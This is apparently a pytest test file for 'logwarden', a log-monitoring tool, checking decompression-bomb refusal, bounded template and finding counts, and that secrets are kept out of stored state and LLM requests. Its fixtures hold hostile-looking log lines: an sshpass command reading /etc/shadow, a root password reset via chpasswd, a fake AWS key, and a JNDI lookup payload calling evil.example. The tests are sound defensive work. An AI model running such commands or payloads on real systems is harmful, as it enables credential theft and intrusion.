import gzip
import random
import sqlite3
from contextlib import closing

import pytest

from logwarden.errors import StateError
from logwarden.normalize import templates
from logwarden.pipeline import Pipeline
from logwarden.settings import Settings
from logwarden.state import forgetting
from logwarden.state.database import Database
from tests.logs import INJECTION, request, sudo, syslog
from tests.test_normalize import normalize


def test_a_decompression_bomb_is_refused(scan):
    assert "expands over 500 times" in scan(gzip.compress(b" " * 300_000_000), status=1).output


def test_random_lines_make_a_bounded_number_of_templates():
    rng = random.Random(0)
    words = (" ".join("".join(rng.choices("ghijklmn", k=8)) for _ in range(5)) for _ in range(500))

    mined = templates.TemplateMiner().mine(normalize(*(syslog("app", each) for each in words)))

    assert len({template.id for template in mined}) == templates.MAX_ALIKE


def test_waiting_findings_are_bounded_and_evidence_is_kept(monkeypatch, database):
    monkeypatch.setattr(forgetting, "MAX_WAITING_FINDINGS", 10)
    pipeline = Pipeline(Settings().without_llm(), database)
    lines = [request(INJECTION), *(request("/", n, address=f"10.0.0.{n}") for n in range(100))]
    pipeline.process([(str(n), line) for n, line in enumerate(lines)])

    pipeline.enforce_limits()

    query = "SELECT count(fired_at), count(*) FROM findings"
    fired, stored = pipeline.database.sql.execute(query).fetchone()
    assert fired == 1
    assert stored < 15


def test_no_secret_reaches_the_state_file(llm, tmp_path):
    lines = [
        sudo("/usr/bin/sshpass -p hunterx ssh -p 22 db01 cat /etc/shadow"),
        sudo("/bin/sh -c echo root:hunterx | chpasswd"),
        syslog("app", "using key AKIAHUNTERX234567ABC"),
        syslog("app", "got ${jndi:ldap://evil.example/a} with AKIAHUNTERX234567ABC"),
        'type=EXECVE msg=audit(1772445600.000:7): argc=2 a0="mysql" a1='
        + b"-phunterx".hex().upper(),
    ]
    with Database(tmp_path / "state.db") as database:
        pipeline = Pipeline(Settings(), database)
        pipeline.process([(str(n), line) for n, line in enumerate(lines)])
        pipeline.finish()

    stored = b"".join(path.read_bytes() for path in tmp_path.rglob("*.db*")).lower()
    assert b"sshpass" in stored
    assert b"hunterx" not in stored
    assert b"hunterx".hex().encode() not in stored
    assert "hunterx" not in str(llm.requests).lower()


def test_state_from_a_newer_release_is_refused(tmp_path):
    with closing(sqlite3.connect(tmp_path / "state.db")) as newer:
        newer.execute("PRAGMA user_version = 999")

    with pytest.raises(StateError, match="newer logwarden"):
        Database(tmp_path / "state.db")
